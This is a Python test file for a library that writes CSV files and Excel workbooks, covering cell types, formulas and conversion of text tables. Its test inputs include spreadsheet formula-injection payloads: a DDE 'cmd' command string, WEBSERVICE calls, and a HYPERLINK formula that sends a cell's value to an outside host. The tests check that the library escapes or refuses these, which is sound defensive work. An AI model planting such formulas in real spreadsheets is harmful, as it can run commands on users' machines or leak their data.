"""Making CSV files and workbooks of rows, and of text."""

import csv
import io
from datetime import date, datetime, time, timedelta
from decimal import Decimal

import openpyxl
import pytest

from carrel import authoring
from carrel.authoring.sheets import Formula, read_table, write_table
from tests.support.files import refused, whole_text

TEXTS = ["=1+1", "+cmd|' /C calc'!A0", "@SUM(1)", "-2+3", "007", "<r><t>x</t></r>", "http://example.com"]


def opened(data, **options):
    return openpyxl.load_workbook(io.BytesIO(data), **options)


def values(sheet):
    return [list(row) for row in sheet.values]


def test_cells_keep_their_types_under_a_header_that_stays_in_view(jail):
    row = [
        "A rather long name",
        2025,
        0.5,
        True,
        datetime(2025, 4, 3, 9, 30),
        time(9, 30),
        timedelta(hours=30),
    ]
    sheets = {"Q1/Q2": [list("abcdefg"), row], "More": [{"n": Decimal("2.50")}, {"id": 10**17 + 1}]}
    written = write_table(sheets, "a.xlsx", jail.settings)
    first, second = opened(written.data)
    assert values(first)[1] == row
    assert values(second) == [["n", "id"], [2.5, None], [None, "100000000000000001"]]
    assert (first.title, first.freeze_panes, first["A1"].font.b) == ("Q1-Q2", "A2", True)
    assert first.column_dimensions["A"].width > len(row[0])
    assert "Q1-Q2" in written.remarks[0]


def test_a_string_is_always_text(jail):
    rows = [["Text"], *([text] for text in TEXTS)]
    sheet = opened(write_table(rows, "a.xlsx", jail.settings).data).active
    assert values(sheet) == rows
    assert {cell.data_type for cell in sheet["A"]} == {"s"}

    data = write_table(rows, "a.csv", jail.settings).data
    assert not [field for (field,) in csv.reader(io.StringIO(data.decode())) if field[0] in "=+-@"]
    assert read_table(data, "a.csv", jail.settings).rows == rows


def test_a_csv_opens_rightly_in_excel(jail):
    rows = [["Name", "Sum", "On"], ["Jörg", 0.1 + 0.2, date(2025, 4, 3)], [None, -5, True]]
    expected = "Name,Sum,On\r\nJörg,0.3,2025-04-03\r\n,-5,TRUE\r\n"
    assert write_table(rows, "a.csv", jail.settings).data == expected.encode("utf-8-sig")


def test_formulas_are_stored_with_their_results(jail, put):
    rows = [
        ["Item", "Cost", "Due"],
        ["Gate", 1040.5, date(2025, 1, 31)],
        ["Refund", -1040.5, Formula("C2+30")],
        ["Total", Formula("=SUM(B2:B3)"), Formula('xlookup("Gate",A2:A3,A2:A3)')],
        ["Odd", Formula("IFERROR(NOSUCH(1),5)"), Formula("B5+1")],
        ["Error", Formula("1/B4")],
    ]
    written = write_table(rows, "a.xlsx", jail.settings)
    assert values(opened(written.data, data_only=True).active)[2:] == [
        ["Refund", -1040.5, datetime(2025, 3, 2)],
        ["Total", 0, "Gate"],
        ["Odd", None, None],
        ["Error", "#DIV/0!", None],
    ]
    assert opened(written.data).active["C4"].value == '=_xlfn.XLOOKUP("Gate",A2:A3,A2:A3)'
    for words in ("NOSUCH", "Sheet1!C5", "Sheet1!B6 (#DIV/0!)"):
        assert words in " ".join(written.remarks)
    put("a.xlsx", written.data)
    assert "| Total | 0.00 | Gate |" in whole_text(jail, "a.xlsx")


@pytest.mark.parametrize(
    "source",
    [
        'WEBSERVICE("http://example.com")',
        '1+_xlfn.webservice ("http://example.com")',
        'HYPERLINK("http://example.com/?"&B1)',
        "cmd|' /C calc'!A0",
        "[1]Sheet1!A1",
        "'C:\\[b.xlsx]Sheet1'!A1",
        "b.xlsx!Rate",
        'INDIRECT("B1")',
        "SUM(B1;B2)",
        "SUM(B1",
        "A1+1",
        "",
    ],
)
def test_a_formula_that_reaches_outside_or_cannot_be_right_is_refused(jail, source):
    with refused("invalid_argument"):
        write_table([[Formula(source)]], "a.xlsx", jail.settings)


def test_what_no_table_can_hold_is_refused(jail):
    for rows, name in [
        (["ab", "cd"], "a.csv"),
        ([[[1]]], "a.xlsx"),
        ([[float("nan")]], "a.xlsx"),
        ([[Formula("1")]], "a.csv"),
        ({"a": [], "b": []}, "a.csv"),
        ([[1]], "a.xls"),
    ]:
        with refused("invalid_argument"):
            write_table(rows, name, jail.settings)
    with refused("too_large"):
        write_table([["x" * 40_000]], "a.xlsx", jail.settings)


def test_text_becomes_typed_sheets_and_none_of_it_is_lost(jail):
    def made(text):
        return opened(authoring.run(jail.settings, "sheets.jobs:from_text", text.encode()).data)

    book = made(
        "# Report\n## Costs\n| Item | Cost | Share |\n|---|--:|---|\n| a \\| b | $1,040.50 | 12.5% |\n"
        "| **Total** | **$7** | =B2 |\n\nPrices include tax.\n\n## Ids\nId | Note\n-- | --\n007 | 2*3*4 | extra\n"
    )
    assert [row for row in values(book["Costs"]) if any(row)] == [
        ["Report", None, None],
        ["Item", "Cost", "Share"],
        ["a | b", 1040.5, 0.125],
        ["Total", 7, "=B2"],
        ["Prices include tax.", None, None],
    ]
    costs = book["Costs"]
    assert (costs["B4"].number_format, costs["C4"].number_format) == ('"$"#,##0.00', "0.0%")
    assert costs["C5"].data_type == "s"
    assert values(book["Ids"])[1] == ["007", "2*3*4", "extra"]
    assert values(made("a;b\n1,5;2025-04-03").active) == [["a", "b"], [1.5, datetime(2025, 4, 3)]]
